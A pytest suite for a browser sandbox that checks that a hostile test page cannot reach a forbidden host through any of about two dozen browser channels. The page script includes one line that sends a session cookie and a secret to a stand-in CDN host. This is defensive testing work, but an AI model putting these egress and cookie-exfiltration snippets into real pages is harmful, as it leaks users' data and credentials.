"""Nothing that a page does makes a connection to a host that the policy forbids."""

import asyncio
import socket
from contextlib import AsyncExitStack

import pytest
from playwright.async_api import async_playwright

from browsergate.browser.actions import Action
from browsergate.browser.chromium import find_chromium
from browsergate.config.browser import BrowserSettings
from browsergate.policy.decision import Refused
from browsergate.policy.patterns import SitePattern
from browsergate.policy.urls import Url
from tests.browser.model import eventually
from tests.site import Response, redirect

# Each way has a port of its own on the forbidden host, so that a connection names the way that made it.
MARKUP = {
    "image": "<img src=http://{to}/>",
    "script": "<script async src=http://{to}/></script>",
    "style": "<link rel=stylesheet href=http://{to}/>",
    "frame": "<iframe src=http://{to}/></iframe>",
    "object": "<object data=http://{to}/></object>",
    "video": "<video autoplay muted src=http://{to}/></video>",
    "prefetch": "<link rel=prefetch href=http://{to}/>",
    "preconnect": "<link rel=preconnect href=http://{to}/>",
    "speculation": '<script type=speculationrules>{{"prefetch": [{{"urls": ["http://{to}/"]}}]}}</script>',
    "prerender": '<script type=speculationrules>{{"prerender": [{{"urls": ["http://{to}/"]}}]}}</script>',
    "redirected frame": "<iframe src=/hop?to={to}></iframe>",
    "form": "<iframe name=sink></iframe><form id=f method=post target=sink action=http://{to}/></form><script>f.submit()</script>",
}
SCRIPTS = {
    "fetch": "fetch('http://{to}/')",
    "redirected fetch": "fetch('/hop?to={to}')",
    "beacon": "navigator.sendBeacon('http://{to}/', 'x')",
    "event stream": "new EventSource('http://{to}/')",
    "socket": "new WebSocket('ws://{to}/')",
    "secure socket": "new WebSocket('wss://{to}/')",
    "worker": "new Worker('/run.js?fetch(\"http://{to}/\")')",
    "worker socket": "new Worker('/run.js?new WebSocket(\"ws://{to}/\")')",
    "shared worker": "new SharedWorker('/run.js?fetch(\"http://{to}/\")')",
    "service worker": "navigator.serviceWorker.register('/run.js?fetch(\"http://{to}/\")')",
    "pop-up": "open('http://{to}/')",
    "WebTransport": "window.transport = new WebTransport('https://{to}/')",
    "WebRTC over UDP": "call({{urls: 'stun:{to}'}})",
    "WebRTC over TCP": "call({{urls: 'turn:{to}?transport=tcp', username: 'a', credential: 'b'}})",
}
CALL = """const call = async (server) => { const peer = window[server.urls] = new RTCPeerConnection({iceServers: [server]});
    peer.createDataChannel('x'); await peer.setLocalDescription() }"""
# Chromium speculates only within the page's own site, which has a test of its own.
UNTRIED = {"speculation", "prerender"}


class Forbidden:
    def __init__(self):
        self.reached = set()
        self._sockets = []

    def listen(self, way):
        while True:
            tcp, udp = socket.create_server(("127.0.0.2", 0)), socket.socket(type=socket.SOCK_DGRAM)
            self._sockets += [tcp, udp]
            try:
                udp.bind(tcp.getsockname())
            except OSError:
                continue
            asyncio.get_running_loop().add_reader(tcp, self._hit, way, lambda tcp=tcp: tcp.accept()[0].close())
            asyncio.get_running_loop().add_reader(udp, self._hit, way, lambda udp=udp: udp.recv(1))
            return "{}:{}".format(*tcp.getsockname())

    def close(self):
        for each in self._sockets:
            asyncio.get_running_loop().remove_reader(each)
            each.close()

    def _hit(self, way, take):
        take()
        self.reached.add(way)


@pytest.fixture
async def forbidden():
    forbidden = Forbidden()
    yield forbidden
    forbidden.close()


@pytest.fixture
async def hostile(serve, forbidden):
    async def hop(request):
        return await redirect(f"http://{request.query['to']}/")(request)

    async def worker(request):
        return await Response(request.query_string, "text/javascript")(request)

    page = [f"<h1>A page that tries every way out</h1><script>{CALL}</script>"]
    page += [f"<script>{code.format(to=forbidden.listen(way))}</script>" for way, code in SCRIPTS.items()]
    page += [markup.format(to=forbidden.listen(way)) for way, markup in MARKUP.items()]
    page.append("<script>setTimeout(() => document.body.append('All tried'), 1500)</script>")
    return serve({"/": "<!doctype html>" + "\n".join(page), "/hop": hop, "/run.js": worker})


async def test_without_the_guard_every_way_gets_out(hostile, forbidden, tmp_path):
    async with async_playwright() as playwright:
        flags = ["--no-proxy-server", "--host-resolver-rules=MAP * ~NOTFOUND, EXCLUDE 127.0.0.*"]
        launch = playwright.chromium.launch_persistent_context
        browser = await launch(tmp_path, executable_path=find_chromium(BrowserSettings()), args=flags)
        await (await browser.new_page()).goto(hostile.url, wait_until="commit")
        try:
            await eventually(lambda: forbidden.reached >= {*MARKUP, *SCRIPTS} - UNTRIED)
        except TimeoutError:
            pytest.fail(f"never tried: { ({*MARKUP, *SCRIPTS} - forbidden.reached) }")
        await browser.close()


@pytest.mark.parametrize(("signed_in", "screenshot"), [(False, False), (False, True), (True, False)])
async def test_a_rendered_page_gets_no_connection(browsers, run, hostile, forbidden, signed_in, screenshot):
    run.scope.signed_in = signed_in
    assert "All tried" in (await browsers.render(run, Url.parse(hostile.url), screenshot=screenshot)).html
    assert forbidden.reached == set()
    assert hostile.paths.count("/run.js") >= 4
    assert any(site.startswith("127.0.0.2") for site in run.scope.blocked)


async def test_a_page_in_a_session_gets_no_connection(sessions, new_run, hostile, forbidden):
    run = new_run(tool="browser_open")
    session = await sessions.open(run, Url.parse(hostile.url), cleanup=AsyncExitStack())
    assert (await session.act(run, [Action(action="wait", text="All tried")])).failure is None
    await session.close()
    assert forbidden.reached == set()
    assert hostile.paths.count("/run.js") >= 4


@pytest.mark.parametrize("by", ["redirect", "script", "name"])
async def test_a_refused_navigation_raises_the_refusal(browsers, run, serve, forbidden, names, by):
    names["inside.example"] = "127.0.0.2"
    address = forbidden.listen(by)
    target = f"http://{address.replace('127.0.0.2', 'inside.example') if by == 'name' else address}/"
    site = serve({"/": f"<script>location = '{target}'</script>" if by == "script" else redirect(target)})
    with pytest.raises(Refused, match=r"network\.private"):
        await browsers.render(run, Url.parse(site.url))
    assert forbidden.reached == set()


async def test_speculation_rules_fetch_nothing_unjudged(browsers, sessions, new_run, serve):
    rules = '{"prefetch": [{"urls": ["/ahead"]}], "prerender": [{"urls": ["/further"]}]}'
    late = "<script>setTimeout(() => document.body.append('All tried'), 500)</script>"
    site = serve({"/": f"<script type=speculationrules>{rules}</script><p>Waiting{late}"})
    session = await sessions.open(run := new_run(tool="browser_open"), Url.parse(site.url))
    await session.act(run, [Action(action="wait", text="All tried")])
    assert "All tried" in (await browsers.render(new_run(), Url.parse(site.url))).html
    assert set(site.paths) <= {"/", "/favicon.ico"}


async def test_local_files_never_load(shown, tmp_path):
    (tmp_path / "own.js").write_text("document.write('From a file')")
    address = (tmp_path / "own.js").as_uri()
    page = f"<p>Nothing but the page's own words.<script src={address}></script><iframe src={address}></iframe>"
    assert "From a file" not in await shown(f"{page}<script>location = '{address}'</script>")


async def test_an_asset_domain_serves_scripts_but_no_frames_or_writes(browsers, new_run, serve, names):
    names["cdn.example"] = "127.0.0.1"
    cdn = serve({"*": Response("document.write('Drawn by the script from the CDN')", "text/javascript")})
    at = f"http://cdn.example:{cdn.port}"
    rules = f'<script type=speculationrules>{{"prefetch": [{{"urls": ["{at}/ahead"]}}]}}</script>'
    site = serve({"/": f"<script src={at}/a.js></script><iframe src={at}/frame></iframe>{rules}"
                  f"<script>navigator.sendBeacon('{at}/b'); new WebSocket('ws://cdn.example:{cdn.port}')</script>"})  # fmt: skip
    grant = '[[grant]]\nwho = ["local"]\ndomains = ["127.0.0.1"]\nasset_domains = ["cdn.example"]'
    rendered = await browsers.render(new_run(f'[network]\nprivate = ["127.0.0.1"]\n{grant}'), Url.parse(site.url))
    assert "Drawn by" in rendered.html
    assert cdn.paths == ["/a.js"]


async def test_a_signed_in_page_cannot_put_a_credential_in_a_request_to_another_site(browsers, run, serve, names):
    names["cdn.example"] = "127.0.0.1"
    cdn = serve({"*": Response("", "text/javascript")})
    at = f"http://cdn.example:{cdn.port}"
    script = f"for (const q of ['plain', 'hunter2-horse', btoa('hunter2-horse'), document.cookie]) fetch('{at}/?' + q)"
    page = Response(f"<p>The account of a person who is signed in.<script>{script}</script>")
    url = Url.parse(serve({"/": page}).url)
    run.scope.cookies.receive(url, ["sid=0123456789abcdef"])
    run.scope.confine("the secret shop", (SitePattern("127.0.0.1"),))
    run.scope.redactor.add("hunter2-horse")
    await browsers.render(run, url)
    assert [seen.query for seen in cdn.log] == ["plain"]
